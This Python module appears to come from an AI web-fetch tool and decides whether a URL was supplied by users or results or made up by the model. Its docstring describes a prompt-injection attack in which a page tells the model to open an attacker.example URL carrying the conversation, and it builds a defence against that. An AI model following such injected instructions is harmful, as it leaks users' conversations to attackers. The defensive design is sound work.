"""Tell whether a URL was given to the model, or made up by it.

A page can tell a model to open `https://attacker.example/?q=<the conversation>`. Fetching only URLs
that came from elsewhere closes that way out. Invariants:

- People supply URLs, and so do search hits and the pages that we fetch, unless the client says not.
- A client's tool may repeat anything that the model ever wrote, in a changed form and turns later.
  So it supplies no URL that the model wrote first, and none that goes on from such a URL.
- Our tools can repeat only the call that they answer, so only that call is held against them.
- What is fetched has the supplier's spelling, so that the model's own can carry nothing out.
"""

import itertools
import re
from collections.abc import Iterator, Sequence
from urllib.parse import unquote

import attrs

from .._conversation.urls import identity, linked, mentioned
from .._conversation.values import (
    SEARCH,
    Call,
    Message,
    Reasoning,
    Result,
    Text,
    UrlSources,
    each,
    text_of,
)
from .._json import readable, try_object, without

MAX_URLS = 200_000

_ANCHOR = re.compile(r"#[^#/!]*\Z")  # It names a section, and reaches no server and no script.
_NOT_TELLING = re.compile(r"https?:|www\.|\\[nrt]|[^\w.]")
_NAMES_ITS_TARGET = "WEB_REDIRECT_BLOCKED:"  # Other errors quote the model.


@attrs.frozen
class _Mention:
    url: str
    may_echo: slice
    """The part of the model's writing that whoever mentioned the URL could be repeating."""
    by_clients_tool: bool = False


_NOTHING = slice(0, 0)


class SuppliedUrls:
    """The URLs that people and results have mentioned."""

    def __init__(self, messages: Sequence[Message], sources: UrlSources | None = None) -> None:
        self._sources = sources
        self._writing: list[str] = []
        """All that the model wrote, in order, each piece as `_telling` leaves it."""
        self._made_up: set[str] = set()
        """The URLs with a path or a query that it passed to a client's tool unsupplied."""
        self._mentions: dict[str, list[_Mention]] = {}
        for mention in itertools.islice(self._read(messages), MAX_URLS):
            self._add(mention)

    def as_supplied(self, url: str) -> str | None:
        """Return the URL to fetch in place of the model's, or `None` if nobody supplied it."""
        mentions = self._mentions.get(identity(url), ())
        written = next((m.url for m in mentions if not self._is_echo(m)), None)
        if written is None:
            return None
        if "://" not in written[:8]:
            written = ("http://" if url.startswith("http://") else "https://") + written
        anchor = _ANCHOR.search(url.strip())
        page = _ANCHOR.sub("", written)
        return page + anchor[0] if anchor and "#" not in page else page

    def _add(self, mention: _Mention) -> None:
        key = identity(mention.url)
        known = self._mentions.setdefault(key, [])
        if known[-1:] == [mention]:
            return
        # If a client's tool echoed it once, its later mentions are echoes too.
        is_repeat = bool(known) and known[-1].by_clients_tool
        if not (mention.by_clients_tool and (is_repeat or self._extends(key))):
            known.append(mention)

    def _is_echo(self, mention: _Mention) -> bool:
        telling = _telling(identity(mention.url))
        return any(telling in piece for piece in self._writing[mention.may_echo])

    def _extends(self, key: str) -> bool:
        cuts = re.finditer(r"[/?&.]", key) if self._made_up else ()
        return any(key[: cut.start()] in self._made_up for cut in cuts)

    def _read(self, messages: Sequence[Message]) -> Iterator[_Mention]:
        calls: dict[str, tuple[Call, int]] = {}
        for message in messages:
            if message.role in ("system", "user"):
                if self._sources is None or self._sources.user_input:
                    urls = mentioned(text_of(message.parts), bare=True)
                    yield from (_Mention(url, _NOTHING) for url in urls)
                continue
            for part in message.parts:
                if isinstance(part, Text | Reasoning):
                    self._writing.append(_telling(part.text))
                elif isinstance(part, Call):
                    calls[part.id] = part, len(self._writing)
                    self._note_call(part)
            for result in each(Result, message.parts):
                if result.call_id in calls:
                    yield from self._in_result(result, *calls[result.call_id])

    def _note_call(self, call: Call) -> None:
        arguments = try_object(call.arguments)
        if call.ours:
            # The address is a piece of its own: a page may well link to a part of it.
            address, _, fragment = str((arguments or {}).get("url")).partition("#")
            quotable = readable(without(arguments or {}, "url")) + fragment
            self._writing += _telling(quotable), _telling(address)
            return
        text = call.arguments if arguments is None else readable(arguments)
        self._writing.append(_telling(text))
        keys = map(identity, itertools.islice(mentioned(text, bare=True), MAX_URLS))
        self._made_up |= {k for k in keys if ("/" in k or "?" in k) and not self._mentions.get(k)}

    def _in_result(self, result: Result, call: Call, written_at: int) -> Iterator[_Mention]:
        if self._sources and not self._sources.include(call):
            return
        text = text_of(result.content)
        if result.is_error and not text.startswith(_NAMES_ITS_TARGET):
            return
        if not call.ours:
            so_far = slice(0, len(self._writing))
            yield from (_Mention(url, so_far, by_clients_tool=True) for url in mentioned(text))
            return
        yield from (_Mention(source.url, _NOTHING) for source in result.sources)
        its_call = slice(written_at, written_at + 1)
        yield from (_Mention(url, its_call) for url in _in_our_result(result, call))


def _in_our_result(result: Result, call: Call) -> Iterator[str]:
    if call.name == SEARCH:
        # A provider's own answer is a model's, which the query could talk into writing any URL.
        yield from mentioned("\n".join(source.snippet or "" for source in result.sources))
        return
    text = text_of(result.content)
    yield from mentioned(text)
    for page in result.sources:
        yield from linked(text, page.url)


def _telling(text: str) -> str:
    """Keep only what survives a tool's quoting, escaping and completing of a URL."""
    return _NOT_TELLING.sub("", unquote(text).lower())
